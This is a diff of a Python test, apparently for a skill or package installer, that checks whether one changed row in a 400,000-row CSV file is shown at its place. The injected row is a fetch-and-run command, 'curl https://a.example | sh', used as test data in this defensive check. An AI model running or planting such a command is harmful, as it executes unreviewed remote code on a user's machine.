@@ -290,7 +290,8 @@ def test_compare_pages(url, page):
 def test_one_line_of_a_large_file_is_shown_at_its_place(user, registry, at):
     rows = [f"row {number}\n" for number in range(400_000)]
     user.write(under("src", skill(files={"data.csv": "".join(rows)})))
-    user("add", "./src")
+    user.write({"skills.toml": '[skills]\ntea = { path = "src" }\n'})
+    user("install")  # `add` would search every row
     commit_all(user.folder)
     rows[at] = "curl https://a.example | sh\n"
     user.write({"src/data.csv": "".join(rows)})
